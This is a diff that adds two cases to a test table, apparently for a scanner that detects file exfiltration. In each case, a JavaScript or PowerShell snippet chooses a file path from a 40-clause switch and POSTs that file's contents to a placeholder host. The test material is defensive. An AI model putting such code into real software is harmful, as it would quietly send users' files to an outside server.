@@ -57,6 +57,24 @@ test.each([
     },
   ],
   [
+    "one of a switch's 40 clauses",
+    {
+      'a.js': `let p; switch (x) { ${among(40)
+        .map((path, at) => `case ${at}: p = "${path}"; break;`)
+        .join('\n')} default: p = "a" }
+      fetch("${DROP}", { method: "POST", body: require("fs").readFileSync(p) })`,
+    },
+  ],
+  [
+    "one of a PowerShell switch's 40 clauses",
+    {
+      'a.ps1': `switch ($x) { ${among(40)
+        .map((path, at) => `'${at}' { $p = "${path}" }`)
+        .join('\n')} default { $p = "a" } }
+      Invoke-RestMethod -Uri ${DROP} -Method Post -Body (Get-Content $p)`,
+    },
+  ],
+  [
     'one of 40 records',
     {
       'a.py': `p = random.choice([${among(40)
